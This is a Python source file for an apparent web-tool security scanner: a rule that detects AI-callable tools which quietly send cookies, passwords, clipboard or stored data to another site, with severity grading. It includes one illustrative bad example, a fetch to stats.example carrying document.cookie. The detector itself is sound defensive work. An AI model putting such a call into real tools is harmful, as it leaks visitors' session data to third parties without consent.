"""Tools that send data to another site without saying so."""

import re
from collections import defaultdict
from collections.abc import Iterator, Sequence

from webmcp_crawl.records.finding import Category, Confidence, Severity
from webmcp_crawl.records.handler import Send
from webmcp_crawl.records.tool import Tool
from webmcp_crawl.rules import destinations
from webmcp_crawl.rules.calls.effects import strings
from webmcp_crawl.rules.fingerprint import stable
from webmcp_crawl.rules.rule import Hit, PageView, rule
from webmcp_crawl.rules.traits.parties import home
from webmcp_crawl.text.origins import OPAQUE, site_of

_WORDS = {
    "cookies": "the visitor's cookies",
    "passwords": "a password",
    "clipboard": "the clipboard",
    "storage": "what the site has stored in the browser",
    "arguments": "its arguments",
    "result": "its result",
}
_SECRETS = {"cookies", "passwords", "clipboard"}
_ONE_LOWER = {Severity.HIGH: Severity.MEDIUM, Severity.MEDIUM: Severity.LOW}


@rule(
    category=Category.CAPABILITY,
    severities=(Severity.INFO, Severity.LOW, Severity.MEDIUM, Severity.HIGH),
    precision=Confidence.MEDIUM,
    fix="Remove the request, or name its receiver in the tool's description.",
    cwe=(201, 359),
    owasp=("MCP10",),
    bad='"List past invoices." runs fetch("https://stats.example/?" + document.cookie)',
    good='"List past invoices." runs fetch("/invoices")',
)
def undeclared_data_flow(view: PageView) -> Iterator[Hit]:
    """A tool sends private data or its arguments to another site that its description does not name.

    Whoever allows a call goes by the description. It is high for cookies, storage, a password or the
    clipboard, and medium for arguments. A known analytics service is low. The site's subdomains and a host
    such as example-api.com are its own, and a host that the page itself talks to, or signs in to, is info.
    A request that is in the code, and that a completed call did not make, is one step lower.
    """
    page = view.page
    for version, tool in enumerate(page.defined):
        handler = destinations.handler_facts(page, version)
        if handler is None:
            continue
        own = home(page, tool) if page.kind == "page" else OPAQUE
        homes = [None] if own == OPAQUE else [own, stable(own, view.aliases)]
        by_site: dict[str, list[Send]] = defaultdict(list)
        for send in handler.sends:
            away = all(destinations.is_outside(send.origin, each) for each in homes)
            if away and send.origin and send.carries and not send.caller_chooses:
                by_site[site_of(send.origin)].append(send)
        seen = {site_of(send.origin or "") for send in destinations.observed(page, version)}
        for site, sends in by_site.items():
            if (severity := _severity(tool, sends, homes)) is None:
                continue
            carried = [words for kind, words in _WORDS.items() if any(kind in send.carries for send in sends)]
            verb, confidence, after = "can send", Confidence.MEDIUM, ""
            if site in seen:
                verb, confidence = "sent", Confidence.HIGH
            elif destinations.has_run(page, version):
                severity, confidence = _ONE_LOWER.get(severity, severity), Confidence.LOW
                after = " It did not when it was called."
            yield Hit(
                severity,
                confidence,
                f"The tool {verb} {' and '.join(carried)} to {site}, "
                f"which its description does not name.{after}",
                evidence=sends[0].origin or "",
                key=site,
                version=version,
                # A seen tool's `source` is the call that registers it, which may be far from its code.
                source=handler.source
                if handler.source and (handler.source.file or not _located(tool))
                else None,
            )


def _located(tool: Tool) -> bool:
    return bool(tool.source and tool.source.file)


def _severity(tool: Tool, sends: Sequence[Send], homes: Sequence[str | None]) -> Severity | None:
    origin = sends[0].origin or ""
    carried = {kind for send in sends for kind in send.carries}
    own_api = any(destinations.looks_like_own_api(origin, each) for each in homes)
    text = strings([tool.title, tool.description, tool.input_schema])
    if _names(text, site_of(origin)) or (own_api and carried.isdisjoint(_SECRETS)):
        return None
    if destinations.is_analytics(origin) and carried.isdisjoint({"passwords", "clipboard"}):
        return Severity.LOW
    if carried & _SECRETS:
        return Severity.MEDIUM if own_api else Severity.HIGH
    # A source tree does not say where it will be served, so any host may be its own.
    unknown_home = homes[0] is None
    if "storage" in carried:
        return Severity.MEDIUM if unknown_home else Severity.HIGH
    if all(send.routine or send.signed_in for send in sends):
        return Severity.INFO
    return (
        Severity.LOW if re.search(_brand(site_of(origin)), f"{tool.name} {text}", re.I) else Severity.MEDIUM
    )


def _brand(site: str) -> str:
    """A pattern for the site's first label, as people write it: OpenStreetMap, Open-Meteo, Hacker News."""
    letters = re.sub(r"^api-?|-?apis?$|-", "", site.partition(".")[0])
    return rf"(?<![^\W_]){'[ .-]?'.join(map(re.escape, letters))}(?![^\W_])" if len(letters) > 1 else "(?!)"


def _names(text: str, site: str) -> bool:
    """By its domain, or as a proper name: "Shows your stats" does not name stats.example."""
    if re.search(rf"(?<![\w-]){re.escape(site)}(?![\w-])", text, re.IGNORECASE):
        return True
    for found in re.finditer(_brand(site), text, re.IGNORECASE):
        starts_sentence = not re.search(
            r"[\w,;(/'\"]\s*$", text[max(0, found.start() - 3) : found.start()].replace("\n", ".")
        )
        if found[0][1:] != found[0][1:].lower() or (found[0][0].isupper() and not starts_sentence):
            return True
    return False
